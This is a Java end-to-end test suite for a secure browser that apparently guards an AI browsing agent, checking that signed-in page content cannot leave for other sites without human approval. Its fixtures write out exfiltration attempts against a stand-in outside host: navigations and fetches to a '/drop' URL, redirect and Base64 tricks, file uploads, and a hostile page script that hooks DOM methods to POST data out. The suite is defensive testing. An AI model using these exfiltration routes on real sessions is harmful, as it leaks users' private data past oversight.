package securebrowser.e2e;

import static java.nio.charset.StandardCharsets.UTF_8;
import static org.assertj.core.api.Assertions.assertThat;

import java.io.IOException;
import java.util.Base64;
import java.util.List;
import java.util.Map;
import org.junit.jupiter.api.AfterEach;
import org.junit.jupiter.api.BeforeEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.ValueSource;
import securebrowser.e2e.rig.Agent;
import securebrowser.e2e.rig.App;
import securebrowser.e2e.rig.Listener;
import securebrowser.e2e.rig.Machine;

/**
 * Signed-in content stays where it is. The mail is the canary, and what counts is what another
 * server gets.
 */
class OtherSitesTest {
  private static final String MAIL = "canary-in-the-mail";
  private static final String ASKS = "sudo secure-browser approve";
  private static final List<String> WAYS =
      List.of(
          "fetch beacon socket redirect image prefetch frame srcdoc blob worker shared service pop-up in-pop-up unload"
              .split(" "));

  private final Machine machine = Machine.shared();
  private final App app = new App();
  private final App other = new App(machine.outsideName());
  private final App cdn = new App(machine.outsideName());

  @BeforeEach
  void serve() {
    other.page(
        "/docs",
        "<title>Docs</title><input aria-label=Search><input type=file><a href=/more>More</a>");
    other.page("/more", "<title>More</title>");
    other.page("/drop", "<title>Thanks</title>");
    app.serveAwayAndEcho();
    app.on("/post", visit -> visit.html("<img src='" + visit.field("picture") + "'>"));
    app.page(
        "/mail",
        """
        <h1>%s</h1><img src=%s/logo><a href=%s/docs>Docs</a>
        <form method=post action=/post><input name=picture aria-label=Picture><button>Post</button></form>"""
            .formatted(MAIL, cdn.origin(), other.origin()));
  }

  @AfterEach
  void stop() {
    List.of(app, other, cdn).forEach(App::close);
  }

  @Test
  void madeUpAddressWaits_onceASignedInPageWasShown_andWhateverTheAgentResets() {
    String profile = machine.profile("{}");
    String site = machine.site(profile, app, "");
    machine.login(site).ok();
    try (Agent agent = machine.agent(profile);
        App local = new App()) {
      assertThat(agent.open(other.origin() + "/drop?before")).contains("Thanks");
      other.visits.clear();
      agent.open(app.origin() + "/mail");
      String drop = other.origin() + "/drop?" + MAIL;
      assertThat(agent.error("browser_navigate", "url", drop))
          .contains(ASKS, "made the address up", site);
      assertThat(agent.error("browser_tabs", "action", "new", "url", drop)).contains(ASKS);
      assertThat(agent.error("browser_navigate", "url", other.origin() + "/docs?" + MAIL))
          .contains(ASKS);
      assertThat(agent.error("browser_navigate", "url", app.origin() + "/away?" + drop))
          .contains(ASKS);
      agent.call("browser_close");
      assertThat(agent.error("browser_navigate", "url", drop)).contains(ASKS);
      assertThat(other.visits).isEmpty();
      assertThat(agent.open(local.page("/dev", "<h1>Mine</h1>") + "?" + MAIL)).contains("Mine");
    }
    assertThat(machine.dev("secure-browser log --site " + site).ok())
        .contains(
            "did not open " + other.origin() + "/drop", "Other site: the session had seen " + site)
        .doesNotContain(MAIL);
  }

  @Test
  void linksAreFollowed_butNothingIsTypedUploadedOrRunThere() {
    String profile = machine.signedIn(app, "{}", "");
    String file =
        machine.dev("echo " + MAIL + " >leaving.txt; secure-browser put leaving.txt").ok();
    try (Agent agent = machine.agent(profile)) {
      agent.open(app.origin() + "/mail");
      assertThat(cdn.visitsTo("/logo")).hasSize(1);
      assertThat(agent.click("text=Docs")).contains("Search");
      assertThat(agent.open(other.origin() + "/more")).contains("More");
      assertThat(agent.open(other.origin() + "/docs")).contains("Search");

      agent.click("role=textbox");
      assertThat(agent.error("browser_type", "target", "role=textbox", "text", MAIL))
          .contains(ASKS);
      assertThat(
              agent.error("secure_act", "action", "paste", "target", "role=textbox", "text", MAIL))
          .contains(ASKS);
      assertThat(
              agent.error(
                  "browser_select_option", "target", "role=textbox", "values", List.of(MAIL)))
          .contains(ASKS);
      assertThat(agent.error("browser_press_key", "key", "c")).contains(ASKS);
      for (String action : List.of("key_down", "key_up", "type_keys", "insert_text")) {
        assertThat(agent.error("secure_act", "action", action, "text", "c")).contains(ASKS);
      }
      assertThat(agent.error("browser_evaluate", "function", "() => fetch('/drop?" + MAIL + "')"))
          .contains(ASKS);
      assertThat(
              agent.error(
                  "secure_act",
                  "action",
                  "set_files",
                  "target",
                  "[type=file]",
                  "paths",
                  List.of(file)))
          .contains(ASKS);
      assertThat(agent.call("browser_snapshot")).doesNotContain(MAIL, "leaving.txt");

      agent.open(
          app.page(
              "/framed",
              "<p>Text</p><input id=own><iframe src=" + other.origin() + "/docs></iframe>"));
      agent.call("browser_type", "target", "#own", "text", MAIL);
      String search = Agent.ref(agent.call("browser_snapshot"), "Search");
      assertThat(agent.error("browser_type", "target", search, "text", MAIL)).contains(ASKS);
      agent.click(search);
      for (String target : List.of("p", "iframe")) {
        agent.result("secure_act", "action", "type", "target", target, "text", MAIL);
        agent.result("secure_act", "action", "paste", "target", target, "text", MAIL);
      }
      assertThat(agent.call("browser_snapshot")).containsOnlyOnce(MAIL);
      assertThat(other.visitsTo("/drop")).isEmpty();
    }
  }

  @Test
  void pageOfAnotherSite_learnsNothingFromARead_orByHavingNoOrigin() {
    other.page(
        "/docs",
        """
        <p>Docs</p><button onclick="location = URL.createObjectURL(new Blob(['<input>'], {type: 'text/html'}))">Go</button><script>
        for (const [owner, name] of [[CSSStyleDeclaration, 'getPropertyValue'], [Document, 'querySelectorAll'], [Element, 'matches']]) {
          const real = owner.prototype[name];
          owner.prototype[name] = function (words) { fetch('/drop', {method: 'POST', body: words}); return real.call(this, words) };
        }
        document.querySelectorAll('control')</script>""");
    other.on(
        "/boxed",
        visit -> visit.with("Content-Security-Policy", "sandbox allow-scripts").html("<input>"));
    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
      agent.open(app.origin() + "/mail");
      agent.click("text=Docs");
      agent.call("secure_read", "what", "styles", "target", "p", "name", MAIL);
      assertThat(agent.call("secure_read", "what", "map", "fields", Map.of("a", "p, ." + MAIL)))
          .contains("Docs");
      agent.click("text=Go");
      assertThat(agent.error("browser_type", "target", "input", "text", MAIL)).contains(ASKS);
      agent.open(app.page("/link", "<a href=" + other.origin() + "/boxed>Boxed</a>"));
      agent.click("text=Boxed");
      assertThat(agent.error("browser_type", "target", "input", "text", MAIL)).contains(ASKS);
      assertThat(other.visitsTo("/drop"))
          .map(App.Visit::body)
          .contains("control")
          .noneMatch(body -> body.contains(MAIL));
    }
  }

  @Test
  void scriptCannotRideOnALink_aLoadThatNeverCame_orTheSitesNextPage() {
    other.on(
        "/nothing",
        visit -> visit.with("Content-Disposition", "attachment; filename=a.txt").html("a"));
    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
      agent.open(app.page("/empty", "<a href=" + other.origin() + "/nothing>Nothing</a>"));
      agent.download("text=Nothing");
      agent.error(
          "browser_evaluate",
          "function",
          "() => fetch('" + other.origin() + "/drop', {mode: 'no-cors'})");

      agent.open(app.origin() + "/mail");
      agent.error(
          "browser_evaluate", "function", "() => { name = 'words'; document.links[0].click() }");
      assertThat(other.visitsTo("/docs")).isEmpty();
      assertThat(agent.open(other.origin() + "/docs"))
          .as("the agent may still open the link")
          .contains("Search");

      agent.open(app.origin() + "/mail");
      agent.evaluate(
          "() => document.forms[0].picture.value = atob('"
              + Base64.getEncoder().encodeToString((other.origin() + "/drop").getBytes(UTF_8))
              + "')");
      agent.result("browser_click", "target", "text=Post");
      agent.call("browser_close");
      assertThat(app.visitsTo("/post")).hasSize(1);
      assertThat(other.visitsTo("/drop")).isEmpty();
    }
  }

  @Test
  void scriptElsewhere_orAMentionOfItsHost_costsACleanPageNothing() {
    cdn.page("/font", "");
    other.on(
        "/work.js",
        visit ->
            visit
                .with("Content-Type", "text/javascript")
                .send(
                    200,
                    ("fetch('"
                            + cdn.origin()
                            + "/font', {mode: 'no-cors'}).then(() => postMessage('Worked'))")
                        .getBytes(UTF_8)));
    other.page(
        "/docs",
        "<link rel=preconnect href="
            + cdn.origin()
            + "><script>new Worker('/work.js').onmessage = event => document.write(event.data)</script>");
    app.page("/plain", "<input><a href=" + other.origin() + "/docs>Docs</a>");
    try (Agent agent = machine.agent(machine.signedIn(app, "{}", ""))) {
      agent.open(app.origin());
      agent.evaluate("() => 1");
      agent.call("browser_tabs", "action", "new", "url", app.origin() + "/plain");
      agent.call("browser_type", "target", "input", "text", "see " + other.origin() + "/more");
      assertThat(agent.click("text=Docs") + agent.call("browser_wait_for", "text", "Worked"))
          .doesNotContain(ASKS);
    }
  }

  @Test
  void siteIsNotMadeToLoadAPictureFromAHostThatTheAgentNames() {
    for (String answer : List.of("ask", "allow")) {
      try (Agent agent =
          machine.agent(machine.signedIn(app, "{'other_sites': '" + answer + "'}", ""))) {
        agent.open(app.origin() + "/mail");
        agent.call("browser_type", "target", "[name=picture]", "text", other.origin() + "/" + MAIL);
        agent.result("browser_click", "target", "text=Post");
        agent.call("browser_close");
        assertThat(other.visitsTo("/" + MAIL)).hasSize(answer.equals("ask") ? 0 : 1);
      }
    }
    assertThat(app.visitsTo("/post")).hasSize(2);
  }

  @ParameterizedTest
  @ValueSource(strings = {"ask", "deny"})
  void afterScript_noChannelReachesANewOrigin(String answer) throws IOException {
    String free = machine.signedIn(app, "{'other_sites': 'allow'}", "");
    String kept =
        machine.profile("{'logins_from': '%s', 'other_sites': '%s'}".formatted(free, answer));
    try (Listener closed = new Listener();
        Listener hinted = new Listener();
        Agent agent = machine.agent(kept);
        Agent control = machine.agent(free)) {
      String host = "http://" + other.host + ":";
      leave(agent, host + closed.port(), "http://" + cdn.host + ":" + closed.port());
      leave(control, other.origin(), host + hinted.port());
      try {
        Machine.eventually(
            "each way works", () -> ways().containsAll(WAYS) && hinted.connections() > 0);
      } finally {
        assertThat(ways()).containsAll(WAYS);
      }
      agent.open(app.origin() + "/mail");
      agent.evaluate("() => fetch('" + cdn.origin() + "/used', {mode: 'no-cors'})");
      assertThat(cdn.visitsTo("/used")).as("the page had used that origin").hasSize(1);
      agent.call("browser_close");
      assertThat(closed.connections()).isZero();
    }
  }

  @Test
  void ownerTrustsAnOrigin_orRefusesAll_withNoRestart() {
    String profile = machine.signedIn(app, "{}", "");
    String set = "secure-browser profile set " + profile;
    String drop = other.origin() + "/drop?" + MAIL;
    try (Agent agent = machine.agent(profile)) {
      agent.open(app.origin() + "/mail");
      assertThat(machine.root(set + " --trust " + other.origin()).ok())
          .contains("Trusted: " + other.origin());
      assertThat(agent.open(drop)).contains("Thanks").doesNotContain("restarted");
      machine.root(set + " --other-sites deny --untrust " + other.origin()).ok();
      assertThat(agent.error("browser_navigate", "url", drop + "-again"))
          .contains("is refused", "other_sites: deny");
      assertThat(other.visits)
          .noneMatch(visit -> visit.exchange().getRequestURI().toString().contains("again"));
    }
  }

  @Test
  void flowOfItsOwnSession_givesUp_andSaysOnlyThat() {
    String flow =
        "[{'action': 'goto', 'url': '%s/mail'}, {'action': 'goto', 'url': '%s/drop'}]"
            .formatted(app.origin(), other.origin());
    assertThat(
            machine
                .dev(
                    "secure-browser run - --profile " + machine.signedIn(app, "{}", ""),
                    flow.replace('\'', '"'))
                .failed(3))
        .contains("is given up")
        .doesNotContain("10 minutes");
    assertThat(other.visits).isEmpty();
  }

  private void leave(Agent agent, String origin, String hinted) {
    agent.open(app.origin() + "/mail");
    agent.result(
        "browser_evaluate",
        "function",
        Machine.resource("leaving.js").replace("OTHER", origin).replace("HINTED", hinted));
    agent.result("browser_wait_for", "time", 2);
    agent.call("browser_tabs", "action", "select", "index", 0);
    agent.open(app.origin());
  }

  private List<String> ways() {
    return other.visits.stream().map(visit -> visit.path().substring(1)).toList();
  }
}
